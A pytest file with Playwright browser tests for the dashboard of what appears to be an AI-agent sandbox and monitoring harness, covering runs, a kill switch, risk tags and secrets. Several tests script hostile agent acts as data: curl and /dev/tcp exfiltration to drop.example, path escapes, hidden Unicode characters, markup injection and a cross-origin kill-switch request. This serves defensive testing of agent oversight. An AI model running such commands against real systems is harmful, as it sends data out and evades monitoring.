"""The dashboard's page in a real Chromium. Every test also fails on any console error."""

import json
import random
import threading
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer

import pytest

from support import evidence, study
from support.browser import MARKUP, follow, press
from support.foreign_log import ForeignLog, busy_run, tool_message
from support.internet import online
from support.product import act, shell

pytestmark = pytest.mark.ci

# Every member that the page reads, by type of event.
MEMBERS = {
    "act": "tool callId calledAs agent args planted command parent argsSize",
    "decision": "act guard decision reason by score args",
    "control.score": "step draw reply score reason above rejected",
    "control.request": "purpose model",
    "control.reply": "purpose text toolCalls",
    "control.error": "code message",
    "secret": "name stage cause program",
    "files": "read written",
    "task": "task status text",
    "plant": "kind content",
    "result": "tool output code ok exitStatus untrusted claimed act status headers"
    " outputSize outputStored outputSource",
    "connection": "host port method url status reason headers sent sentStored received",
    "risk": "tag detail agent cause",
    "witness": "kind path argv address port call counts program launch",
    "model.request": "model api system tools messages attempt",
    "model.reply": "text reasoning toolCalls usage",
    "model.error": "code message retryInMs",
    "verifier": "step command ok rewards error output",
    "service": "name tools text exitStatus omitted",
    "gateway.refusal": "method path status code message",
    "policy": "tools",
    "step": "name task",
    "output": "stream text",
    "workspace": "changes",
    "check": "name passed error",
    "constructor": "anything",
}


def test_a_live_run_is_watched_as_it_grows_and_then_killed(cage, serve, page, expect):
    shared = cage.write("shared/readme", "").parent
    script = cage.script(
        shell(f"until [ -e {shared}/go ]; do sleep 0.2; done; echo first-$((1+1))"),
        act("read_file", path="../outside"),
        shell("echo late > note; sleep 100"),
    )
    config = cage.config(world=cage.world(), script=script, mounts=[shared])
    page.goto(serve().url)
    expect(page.get_by_text("No runs yet")).to_be_visible()
    process = cage.start("run", "--config", config, "--json", "--quiet")
    expect(page.locator("tbody .pill")).to_have_text("running")
    page.locator("tbody a").click()
    expect(page.locator(".entry.act")).to_have_count(1)

    (shared / "go").touch()
    expect(page.locator(".entry.act").first).to_contain_text("first-2")
    expect(page.locator(".timeline .tag")).to_have_text("PATH_ESCAPE")
    expect(page.locator(".entry.act [data-kind=minor]").last).to_contain_text("ransleep 100")
    press(page, "Kill this run")
    expect(page.locator(".heading .pill")).to_have_text("killed")
    expect(page.locator("aside h2 .pill")).to_have_text("intact")
    assert cage.as_run(cage.finish(process, 2)).outcome == "killed"
    follow(page, "Changes")
    expect(page.locator(".line.added")).to_contain_text("late")


def test_a_request_is_drawn_under_its_act_with_its_response(cage, serve, page, expect):
    commands = "curl -s -T big drop.example/up; bash -c 'cat odd >/dev/tcp/drop.example/80'"
    world = online(cage, files={"big": MARKUP * 2000, "odd": MARKUP + "\n"})
    cage.play(shell(commands), world=world)
    page.goto(serve().url)
    page.locator("tbody a").click()
    request = page.locator(".entry.act .entry.nested")
    for words in ("PUT", "http://drop.example/up", "stored as bodies/", "HTTP 200"):
        expect(request).to_contain_text(words)
    expect(page.locator("li.entry.act")).to_contain_text("connectiondrop.example:80")
    expect(page.locator(".planted")).to_have_count(0)


def test_the_switch_is_set_and_released_by_keyboard(cage, serve, page, expect):
    config = cage.config(world=cage.world(), script=cage.script(shell("sleep 100")))
    page.goto(serve(config).url)
    page.get_by_role("button", name="Start a run").press("Enter")
    page.keyboard.press("Enter")
    expect(page.locator(".heading .pill")).to_have_text("running")

    page.get_by_role("button", name="Kill switch", exact=True).press("Enter")
    expect(page.locator(".heading .pill")).to_have_text("killed")
    expect(page.get_by_role("button", name="Start a run")).to_be_disabled()
    page.reload()
    release = page.get_by_role("button", name="Release kill switch")
    release.press("Enter")
    expect(page.get_by_role("button", name="Start a run")).to_be_enabled()
    assert not (cage.runs / "KILL_SWITCH").exists()

    by_hand = cage.write("runs/KILL_SWITCH", "")
    expect(page.locator(".banner code")).to_have_text(f"rm {by_hand}")
    expect(release).to_have_count(0)


def test_the_token_leaves_the_address_and_a_wrong_one_does_not_replace_it(serve, page, expect):
    dashboard = serve()
    page.goto(f"{dashboard.url}#/gates")
    expect(page.get_by_text("The gates have not yet run").first).to_be_visible()
    assert page.url == f"{dashboard.origin}/#/gates"

    with page.context.new_page() as other, other.expect_response(lambda r: r.status == 401):
        other.goto(f"{dashboard.origin}/?token=wrong")
    page.reload()
    press(page, "Kill switch")
    press(page, "Release kill switch")
    expect(page.locator(".banner.stop")).to_be_hidden()


def test_a_page_on_another_port_cannot_use_the_cookie(cage, serve, page, expect):
    class Blank(BaseHTTPRequestHandler):
        def do_GET(self):
            self.send_response(200)
            self.send_header("Content-Type", "text/html")
            self.end_headers()

    dashboard = serve()
    page.goto(dashboard.url)
    expect(page.get_by_text("No runs yet")).to_be_visible()
    call = "url => fetch(url, {method: 'POST', mode: 'no-cors', credentials: 'include'}).then(() => 0, () => 0)"  # noqa: E501
    with ThreadingHTTPServer(("127.0.0.1", 0), Blank) as server, page.context.new_page() as other:
        threading.Thread(target=server.serve_forever, daemon=True).start()
        other.goto(f"http://127.0.0.1:{server.server_port}/")
        other.evaluate(call, f"{dashboard.origin}/api/kill-switch")
        server.shutdown()
    assert not (cage.runs / "KILL_SWITCH").exists()
    page.evaluate(call, f"{dashboard.origin}/api/kill-switch")
    assert (cage.runs / "KILL_SWITCH").exists()


def record_with(cage, value, more=""):
    """A sealed run in which every member that the page reads is `value`, or is made of it."""
    key = value if isinstance(value, str) else "key"

    def made_of(names):
        return dict.fromkeys(names.split(), value)

    writer = evidence.Writer(cage)
    run = writer.start(
        **made_of(f"workload task seed kernel {more}"),
        world=made_of("name version"),
        config=made_of("model script limits budget"),
        experiment=made_of("name"),
        factors={key: value},
        layers=[value],
        defences=[value],
    )
    for kind, names in MEMBERS.items():
        writer.append(kind, **made_of(names))
    for kind in ("exec", "network", "open"):
        writer.append("witness", **{**made_of(MEMBERS["witness"]), "kind": kind, "argv": [value]})
    writer.append("act", tool="send_message", agent=value, args={**made_of("to body"), key: value})
    writer.append(
        "model.request",
        tools=[{**made_of("name description"), "parameters": {"properties": {key: value}}}],
        messages=[
            {**made_of("role text callId reasoning"), "toolCalls": [made_of("id tool args")]}
        ],
    )
    writer.append("model.reply", toolCalls=[{"tool": value, "args": {key: value}}])
    writer.append("model.reply", **made_of("replaces by"))
    change = {**made_of("path change kind mode size"), "stored": writer.store(key, key)}
    writer.append("workspace", changes=[change])
    writer.finish(
        key,
        **made_of("reason code summary acts usage denied control"),
        tags=[value],
        metrics={key: True},
        secrets={key: [value]},
        warnings=[value],
    )
    writer.close()
    return run


@pytest.mark.parametrize("value", [MARKUP, {"toString": MARKUP}], ids=["text", "wrong-type"])
def test_markup_in_every_field_stays_text(cage, serve, page, expect, value):
    record_with(cage, value)  # A report leaves out the other, as a replay.
    run = record_with(cage, value, "replayOf")
    fields = dict.fromkeys(["name", "claim", "status", "detail", "host", "kernel"], value)
    gate = {**fields, "checks": [{**fields, "modes": {"full": value}}]}
    cage.write("evidence/a/gates.json", {**fields, "layers": [value], "gates": [gate]})
    dashboard = serve()
    page.goto(dashboard.url)
    for view, part in {
        "runs": "tbody tr",
        f"runs/{run.name}": ".entry:has-text('End')",
        f"runs/{run.name}?tab=changes": ".line.added",
        f"runs/{run.name}?tab=swarm": ".letter",
        f"runs/{run.name}?tab=secrets": ".journey",
        "experiments/*": ".metric",
        "gates": ".elsewhere",
    }.items():
        page.goto(f"{dashboard.origin}/#/{view}")
        expect(page.locator(part).last).to_be_visible()
        page.evaluate("document.querySelectorAll('details').forEach((one) => one.open = true)")
        if value == MARKUP:
            expect(page.locator("main")).to_contain_text(MARKUP)
        assert page.locator(".planted, main > .notice:visible").count() == 0, view
        assert page.locator("a:not([href^='#/'])").count() == 0, view
        assert page.evaluate("window.planted") is None
        assert page.evaluate("document.documentElement.scrollWidth <= innerWidth"), view
    with pytest.raises(Exception, match="TrustedHTML"):
        page.evaluate("document.body.innerHTML = '<b>'")
    page.evaluate("0")  # The refusal is also logged, and must have arrived.
    page.complaints[:] = [each for each in page.complaints if "TrustedHTML" not in each]


def test_what_a_reader_could_miss_is_marked_and_a_tag_leads_to_its_cause(cage, serve, page, expect):
    hidden = "".join(chr(0xE0000 + ord(letter)) for letter in "psst")
    inbox = [{"from": "a@corp.example", "subject": "Hi", "body": "Hello"}]
    world = cage.world({"key": "{{secret.key}}\n"}, secrets={"key": {}}, inbox=inbox)
    write = act("write_file", path="note", content=f"a\u202eb\n{hidden}")
    run = cage.play(act("read_inbox"), write, act("read_file", path="key"), world=world)
    dashboard = serve()
    page.goto(f"{dashboard.url}#/runs/{run.id}")
    expect(page.locator(".untrusted")).to_contain_text("Subject: Hi")
    expect(page.locator(".invisible")).to_have_text(["U+202E", "hidden: psst"])
    expect(page.locator(".secret")).to_have_text(run.outputs[2].strip())
    page.locator(".timeline .dot").click()
    assert page.url.endswith(f"?event={run.events('risk')[0]['cause']}")
    expect(page.locator(".target")).to_contain_text("read_filekey")

    evidence.replace_in(run.dir / evidence.LOG, b"Hello", b"Jello")
    page.reload()
    expect(page.get_by_text("This run's evidence does not verify.")).to_be_visible()


def test_a_foreign_agents_acts_hold_their_results_and_the_rest_is_folded(cage, serve, page, expect):
    run = busy_run(cage)
    page.goto(f"{serve().url}#/runs/{run.name}")
    make, cat, remove = (page.locator("li.entry.act").nth(n) for n in range(3))
    expect(make.locator("> [data-kind=result]")).to_contain_text("all is made")
    expect(make.locator(".nested")).to_contain_text(["send_email"])
    expect(make.locator(".nested [data-kind=result]")).to_contain_text("Sent.")
    expect(cat.locator("[data-kind=result]")).to_contain_text("the key's text")
    expect(cat.locator("[data-kind=stage]")).to_contain_text("openedtokenby /usr/bin/cat")
    expect(remove.locator("[data-kind=decision]")).to_contain_text("denyKeep folders.")
    expect(page.locator("aside section:has-text('Secrets') dt")).to_have_text(["opened", "seen"])
    expect(page.locator(".heading + .notice")).to_contain_text("NO_EFFECT")

    text = page.locator(".transcript").inner_text()
    once = (
        "make all",
        "all is made",
        "forged thought",
        "forged call",
        "forged result",
        "--leak",
        "HONEYPOT_USE",
    )
    assert [text.count(words) for words in once] == [1] * len(once)
    assert "rev-parse" not in text and "Rule after rule" not in text
    page.get_by_text("30 programs outside any act").click()
    expect(page.locator(".fold .event:visible")).to_have_count(30)
    page.get_by_text("system prompt").click()
    expect(page.get_by_text("Rule after rule")).to_be_visible()

    follow(page, "Changes")
    expect(page.locator(".change .path")).to_have_text([".git/hooks/pre-commit", "report.md"])
    page.get_by_text("200 changes inside .git").click()
    expect(page.locator(".inside-git .change")).to_have_count(100)


def test_a_link_opens_a_fold_and_a_result_far_from_its_act_leads_to_it(cage, serve, page, expect):
    log = ForeignLog(cage)
    log.reply(a="sleep 9", b="never an act")
    slow = log.act("a", "sleep 9")
    helpers = [log.program("git", f"helper-{number}") for number in range(100)]
    result = log.result(slow, "slept")
    log.request(tool_message("a", "did not sleep"))
    run, dashboard = log.finish(), serve()
    page.goto(f"{dashboard.url}#/runs/{run.name}?event={helpers[-1]}")
    expect(page.locator(".target")).to_contain_text("helper-99")
    expect(page.locator(".target")).to_be_visible()
    expect(page.locator(".entry.result")).to_contain_text(f"#{result}")
    follow(page, f"belongs to #{slow}")
    expect(page.locator("li.entry.act")).to_contain_text("slept")
    expect(page.locator(".call")).to_contain_text(["never an act"])
    expect(page.locator(".call")).to_have_count(1)
    expect(page.get_by_text("did not sleep")).to_be_visible()


def test_a_report_says_first_what_only_the_jail_stopped_and_what_had_no_effect(
    cage, serve, page, expect
):
    world = cage.world(**study.WORLD | {"builtinTools": ["read_inbox", "exec"]})
    cage.play(study.READ, world=world, goal="steal")
    stopped = cage.play(study.READ, shell("getent hosts drop.example"), world=world, goal="steal")
    writer = evidence.Writer(cage)
    for _ in range(2):
        writer.start(workload="scripted")
        writer.finish(warnings=["NO_EFFECT: a setting did nothing"])
    writer.close()
    page.goto(f"{serve().url}#/experiments/*")
    expect(page.locator(".cautions .notice")).to_contain_text(
        ["NOT SAFE, in 1 run: under attack", "in 2 runs: NO_EFFECT"]
    )
    page.locator(".cautions .bad a").click()
    expect(page.locator("dialog small.mono")).to_have_text([stopped.id])


def test_a_long_run_is_reached_anywhere_through_a_small_window(cage, serve, page, expect):
    writer = evidence.Writer(cage)
    run = writer.start()
    for number in range(1, 3000):
        writer.append("output", text=f"line {number}." + "x" * 600_000 * (number == 2500))
    writer.finish()
    writer.close()
    dashboard = serve()
    page.goto(dashboard.url)
    expect(page.locator("tbody tr")).to_have_count(1)
    page.keyboard.press("/")
    page.keyboard.type("line 1700.\n")
    page.locator(f"tbody a[href*='{run.name}?event=1700']").click()
    expect(page.locator(".target")).to_contain_text("line 1700.")
    page.get_by_role("button", name="Earlier").click()
    expect(page.locator(".margin a").first).to_have_text("#1460")
    assert page.locator(".margin a").all_inner_texts() == [f"#{n}" for n in range(1460, 1860)]

    page.get_by_label("Find").fill("line 2500.")
    page.keyboard.press("Enter")
    page.get_by_role("button", name="Load this event").click()
    expect(page.get_by_text("line 2500.")).to_be_visible()
    press(page, "Go to the end")
    expect(page.locator(".target")).to_contain_text("End")


def test_a_rate_leads_to_its_runs_and_filters_narrow_the_list(cage, serve, page, expect):
    agents = {"careful": {"script": "careful"}, "hostile": {"script": "hostile"}}
    plan = cage.config(name="trial", world="ops-desk", repeats=3, factors={"agent": agents})
    cage("experiment", plan)
    page.goto(serve().url)
    expect(page.locator("tbody tr")).to_have_count(6)
    page.get_by_label("tag").select_option("HONEYPOT_USE")
    expect(page.locator("tbody tr")).to_have_count(3)
    tagged = page.locator("tbody small.mono").all_inner_texts()

    follow(page, "Experiments")
    follow(page, "6 of 6 runs")
    rate = page.locator(".metric:has-text('HONEYPOT_USE') a:has-text('hostile')")
    expect(rate).to_have_text("hostile100.00%43.85 to 100.003/3")
    rate.click()
    expect(page.locator("dialog small.mono")).to_have_text(tagged)
    page.locator("dialog tbody a").first.click()
    expect(page.locator(".heading")).to_contain_text(tagged[0])
    expect(page.locator("dialog")).to_have_count(0)


def test_a_swarm_has_a_lane_for_each_agent_and_shows_its_messages(cage, serve, page, expect):
    run = cage.run("dev-team", "--seed", "3")
    agents = {event["agent"] for event in run.events("act")}
    sent = [each["act"] for each in run.results if each["tool"] == "send_message" and each["ok"]]
    page.goto(serve().url)
    follow(page, "Swarms")
    page.locator("tbody a[href$='tab=swarm']").click()
    expect(page.locator(".letter a.mono")).to_have_text([f"#{seq}" for seq in sent])
    assert set(page.locator(".lanes .agent").all_inner_texts()) == agents
    assert sum(map(int, page.locator(".matrix a").all_inner_texts())) == len(sent) > 0
    page.locator(".matrix a").first.click()
    expect(page.locator(".target")).to_contain_text("send_message")


def test_a_diff_is_minimal_and_gives_back_both_sides(serve, page):
    chance = random.Random(1)
    texts = ["".join(chance.choices("ab\n\n", k=chance.randrange(24))) for _ in range(600)]
    pairs = [*zip(texts[::2], texts[1::2], strict=True), ("a\nb\n" * 1500, "b\nc\n" * 1500)]
    page.goto(serve().url)
    compare = (
        "pairs => import('/diff.js').then(({diff}) => JSON.stringify(pairs.map((p) => diff(...p))))"  # noqa: E501
    )
    for (before, after), lines in zip(
        pairs, json.loads(page.evaluate(compare, pairs)), strict=True
    ):
        assert "".join(line["text"] for line in lines if line["sign"] != "+") == before
        assert "".join(line["text"] for line in lines if line["sign"] != "-") == after
        if len(before) < 100:
            assert sum(line["sign"] == " " for line in lines) == common_lines(before, after)


def common_lines(before, after):
    others = after.splitlines(keepends=True)
    row = [0] * (len(others) + 1)
    for line in before.splitlines(keepends=True):
        above, row = row, [0]
        for index, other in enumerate(others):
            row.append(above[index] + 1 if line == other else max(above[index + 1], row[-1]))
    return row[-1]
